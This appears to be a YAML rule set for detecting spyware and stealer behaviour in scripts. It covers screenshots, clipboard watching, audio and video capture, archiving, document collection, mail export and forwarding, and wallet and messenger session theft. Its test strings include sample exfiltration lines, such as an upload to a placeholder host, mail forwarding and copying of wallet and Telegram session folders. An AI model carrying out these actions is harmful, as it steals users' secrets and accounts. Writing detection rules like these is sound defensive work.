version: 1
rules:
  - id: screenshot
    name: Takes pictures of the screen
    description: They show whatever the user is working on.
    severity: medium
    attack: [T1113]
    match:
      any:
        - method: copyfromscreen
        - command: get-timedscreenshot|get-screenshot
        - command: psr
          with: /start
    must_match: $graphics.CopyFromScreen(0, 0, 0, 0, $size)
    must_not_match: $graphics.DrawLine($pen, 0, 0, 1, 1)

  - id: send-screenshot
    name: Takes pictures of the screen, and sends something away
    description: Spyware reports so what the user is working on.
    severity: high
    attack: [T1113, T1041]
    replaces: [screenshot]
    match:
      all:
        - method: copyfromscreen
        - any:
            - method: uploadfile*|uploaddata*|uploadstring*|getrequeststream|postasync
            - command: send-mailmessage
            - type: smtpclient|tcpclient
            - command: invoke-webrequest|invoke-restmethod
              with: -method post|-method put|-infile
            - command: curl
              with: -t|--upload-file|-f *@*
      within: 40
    must_match: $graphics.CopyFromScreen(0, 0, 0, 0, $size); $client.UploadFile('https://files.example/in', 'a.png')
    must_not_match: $graphics.CopyFromScreen(0, 0, 0, 0, $size); $bitmap.Save('a.png')

  - id: read-clipboard
    name: Reads the clipboard
    description: Passwords and wallet addresses pass through it.
    severity: low
    attack: [T1115]
    match:
      any:
        - command: get-clipboard|get-clipboardcontents
        - method: clipboard::gettext
    must_match: Get-Clipboard
    must_not_match: Set-Clipboard a

  - id: watch-clipboard
    name: Reads the clipboard at intervals
    description: Stealers wait so for a password, or for a wallet address to replace.
    severity: high
    attack: [T1115]
    replaces: [read-clipboard]
    match:
      all:
        - any:
            - command: get-clipboard
            - method: clipboard::gettext
        - command: start-sleep
        - any:
            - command: add-content|set-clipboard|invoke-webrequest|invoke-restmethod|send-mailmessage
            - command: out-file
              with: -append
            - method: clipboard::settext|appendalltext|uploadstring
      within: 12
    must_match: while ($true) { Get-Clipboard | Add-Content a.txt; Start-Sleep 5 }
    must_not_match: Get-Clipboard | Add-Content a.txt

  - id: record-audio-or-video
    name: Records from the microphone or camera
    description: This is eavesdropping on the user.
    severity: high
    attack: [T1123, T1125]
    match:
      any:
        - command: get-microphoneaudio|start-webcamrecorder
        - command: soundrecorder
          with: /file
        - uses: capcreatecapturewindow*|waveinopen
        - all:
            - uses: mcisendstring*
            - uses: waveaudio|record
    must_match: $api::capCreateCaptureWindowA('a')
    must_not_match: $api::PlaySound('a.wav')

  - id: archive-files
    name: Packs files into an archive
    description: Data is packed before it is taken away.
    severity: info
    attack: [T1560.001]
    match:
      any:
        - command: compress-archive|makecab
        - command: 7z|7za|rar|winrar|winzip*|wzzip
          with: a|-a
        - command: tar
          with: -c*|c*f
          without: -x*|x*f
        - method: zipfile::createfromdirectory
    must_match: Compress-Archive C:\Data a.zip
    must_not_match: Expand-Archive a.zip

  - id: archive-with-password
    name: Packs files into an archive with a password
    description: The password keeps data-loss filters from seeing what leaves.
    severity: medium
    attack: [T1560.001]
    replaces: [archive-files]
    match:
      command: 7z|7za|rar|winrar
      with: [a, -p*|-hp*]
    must_match: 7z a -pExample a.7z C:\Data
    must_not_match: 7z a a.7z C:\Data

  - id: collect-documents
    name: Gathers documents from many folders
    description: Searching by type and copying the results is how data is collected for theft.
    severity: medium
    attack: [T1119, T1005]
    match:
      all:
        - command: get-childitem|dir
          with: [-recurse|/s, '*.doc|*.docx|*.xls|*.xlsx|*.pdf']
        - command: copy-item|copy|xcopy|robocopy|move-item|move|compress-archive
      within: 3
    must_match: Get-ChildItem C:\Users -Recurse -Include *.docx | Copy-Item -Destination C:\Temp
    must_not_match: Get-ChildItem C:\Users -Recurse -Include *.docx | Measure-Object

  - id: read-mail
    name: Reads or exports a mailbox
    description: Mail holds secrets, and the means to reset passwords.
    severity: medium
    attack: [T1114.001]
    match:
      any:
        - all:
            - type: outlook.application
            - method: getdefaultfolder
        - command: new-mailboxexportrequest|invoke-selfsearch|invoke-globalmailsearch
    must_match: New-MailboxExportRequest -Mailbox example
    must_not_match: Get-Mailbox example

  - id: forward-mail
    name: Forwards a mailbox to another address
    description: Mail keeps leaving after the password is changed.
    severity: medium
    attack: [T1114.003]
    match:
      command: new-inboxrule|set-inboxrule|set-mailbox
      with: -forwardto|-redirectto|-forwardingsmtpaddress
    must_match: New-InboxRule -Name a -ForwardTo a@mail.example
    must_not_match: New-InboxRule -Name a -MoveToFolder b

  - id: crypto-wallets
    name: Reads or looks for cryptocurrency wallets
    description: Whoever has these files can take the money.
    severity: high
    attack: [T1005]
    match:
      any:
        - uses: &wallets [wallet.dat, exodus.wallet, electrum\wallets, ethereum\keystore, nkbihfbeogaeaoehlefnkodbefgpgknn]
        - command: test-path
          with: [*wallets]
    must_match: Copy-Item "$env:APPDATA\Electrum\wallets" a
    must_not_match: Copy-Item "$env:APPDATA\Notes" a

  - id: messenger-sessions
    name: Reads a messenger's session files
    description: They let their holder use the account with no password.
    severity: high
    attack: [T1528]
    match:
      uses: telegram desktop\tdata|discord\local storage
    must_match: Copy-Item "$env:APPDATA\Telegram Desktop\tdata" a
    must_not_match: Copy-Item "$env:APPDATA\Notes" a
